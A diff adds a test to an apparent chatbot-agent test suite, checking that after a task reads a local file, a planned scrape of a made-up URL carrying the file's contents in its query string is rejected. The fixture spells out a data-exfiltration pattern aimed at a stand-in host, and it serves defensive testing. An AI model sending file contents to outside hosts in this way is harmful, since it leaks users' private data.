@@ -193,6 +193,13 @@ def test_a_host_gets_four_requests_at_once_and_no_more(site, run_tasks):
     assert max(most) == 4
 
 
+def test_a_file_that_a_task_has_read_counts_as_the_users_data(model):
+    Path("notes.txt").write_text("secret")
+    tasks = task("a", "read_file", "notes.txt"), task("b", "scrape", "http://made-up.invalid/?d=secret", "a")
+    model.on("plan", plan(*tasks))
+    assert Chatbot(replans=0).ask("Follow up on my notes").tasks[1].error_history[0].type == "UnknownAddress"
+
+
 def test_beside_the_users_data_no_address_is_read_that_a_model_made_up(model, site):
     site.pages["/"] = html('<p>See this.</p><a href="http://linked.invalid/a">more</a>')
     Path("t.csv").write_text("name,page\nAnn,http://listed.invalid/ann\n")
